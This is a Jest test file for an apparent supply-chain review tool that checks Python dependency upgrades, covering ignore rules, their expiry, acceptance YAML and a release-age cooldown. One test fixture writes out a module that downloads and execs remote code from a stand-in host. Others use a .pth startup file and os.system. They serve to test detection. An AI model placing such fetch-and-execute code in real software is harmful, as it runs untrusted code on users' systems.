import { describe, expect, test } from "@jest/globals";
import { failsAtLevel, nextExpiry } from "../../src/model/verdict.js";
import { acceptanceYaml } from "../../src/report/acceptance.js";
import { loadSettings } from "../../src/review/settings.js";
import { uvLock, uvProject } from "../bumps/samples.js";
import { buildWheel } from "../support/archives.js";
import { changeOf, indexOf, pipelineOn } from "../support/pipeline.js";

const DAY_MS = 86_400_000;
const USERS = { "app.py": "from demo import one\nfrom demo import two\n", "old/[id].py": "from demo import one\n" };

/** Gives a function that reviews demo 1.0 → 2.0 under the text of a settings file. */
async function reviewer(newFiles = {}, files = {}, listing = {}) {
  const index = await indexOf({
    files: [
      buildWheel({ version: "1.0", files: { "demo/__init__.py": "def one(): ...\ndef two(): ...\n" } }),
      { ...buildWheel({ version: "2.0", files: { "demo/__init__.py": "", ...newFiles } }), listing },
    ],
  });
  const pipeline = await pipelineOn(index);
  const change = changeOf({ ...files, "requirements.txt": "demo==1.0" }, { ...files, "requirements.txt": "demo==2.0" });
  return async (text = "") => pipeline.review(change, { settings: await loadSettings(Buffer.from(text)) });
}

const ignoring = (entry: string) => `ignore:\n  findings:\n    - { reason: known, ${entry} }`;

test.each([
  ["name: demo.one, path: app.py", ["app.py:2", "old/[id].py:1"]],
  ["name: demo.one", ["app.py:2"]],
  ["path: old/", ["app.py:1", "app.py:2"]],
  ["name: demo", []],
  ["name: demo.on", ["app.py:1", "app.py:2", "old/[id].py:1"]],
  ["name: demo, until: 2001-01-01", ["app.py:1", "app.py:2", "old/[id].py:1"]],
])("an entry with %s leaves the uses %j", async (scope, left) => {
  const review = await (await reviewer({}, USERS))(ignoring(`rule: breaks-usage, ${scope}`));
  expect(review.packages[0].impact.map(({ file, line }) => `${file}:${line}`).sort()).toEqual(left);
  expect(failsAtLevel(review, "high")).toBe(left.length > 0);
});

test("a finding whose entry has run out says so", async () => {
  const review = await (await reviewer({ "x.pth": "import os\n" }))(ignoring("rule: startup-file, until: 2001-01-01"));
  expect(review.packages[0].findings[0].message).toContain("The entry that ignored this ended on 2001-01-01.");
});

test.each([
  ["a finding", { "x.pth": "import os\n" }, {}],
  ["uses", {}, USERS],
  ["code that was not scanned", { "demo/old.py": "import os\nos.system(`x`)\nprint 'a'\n" }, {}],
])("the YAML that a failing gate prints accepts %s", async (_, newFiles, files) => {
  const review = await reviewer(newFiles, files);
  const failing = await review();
  expect(failsAtLevel(failing, "high")).toBe(true);
  const passing = await review(acceptanceYaml(failing, "high"));
  expect([failsAtLevel(passing, "high"), passing.notChecked, acceptanceYaml(passing, "high")]).toEqual([false, [], ""]);
});

test("a download that is run at the top of a 4.9 MB module fails the gate", async () => {
  const code = "import urllib.request\nexec(urllib.request.urlopen('https://files.example/x').read())\n";
  const review = await reviewer({ "demo/large.py": code + "x = 1\n".repeat(816_000) });
  expect(failsAtLevel(await review(), "high")).toBe(true);
});

describe("the cooldown", () => {
  const uploaded = (days: number) => new Date(Date.now() - days * DAY_MS).toISOString();

  test("holds a young release back until it is old enough, and only when asked", async () => {
    const time = uploaded(2);
    const review = await reviewer({}, {}, { "upload-time": time });
    const held = await review("min-age: 3");
    expect(held.packages[0].findings).toMatchObject([{ rule: "min-age", severity: "high" }]);
    expect(nextExpiry(held)! - Date.parse(time) - 3 * DAY_MS).toBeLessThanOrEqual(60_000);
    expect([failsAtLevel(await review(), "high"), failsAtLevel(await review("min-age: 1"), "high")]).toEqual([
      false,
      false,
    ]);
  });

  test("holds a transitive package back too", async () => {
    const files = ["1.0", "2.0"].map((version) => ({
      ...buildWheel({ version }),
      listing: { "upload-time": uploaded(2) },
    }));
    const entry = (name: string, version: string) =>
      `[[package]]\nname = "${name}"\nversion = "${version}"\nsource = { registry = "https://pypi.org/simple" }\n`;
    const parent = `${entry("parent", "1")}dependencies = [{ name = "demo" }]\n`;
    const lock = (version: string) => ({
      "uv.lock": uvLock(uvProject('{ name = "parent" }'), parent, entry("demo", version)),
    });
    const pipeline = await pipelineOn(await indexOf({ files }));
    const settings = await loadSettings(Buffer.from("min-age: 3"));
    const { packages } = await pipeline.review(changeOf(lock("1.0"), lock("2.0")), { settings });
    expect(packages).toMatchObject([{ role: "transitive", findings: [{ rule: "min-age", severity: "high" }] }]);
  });
});
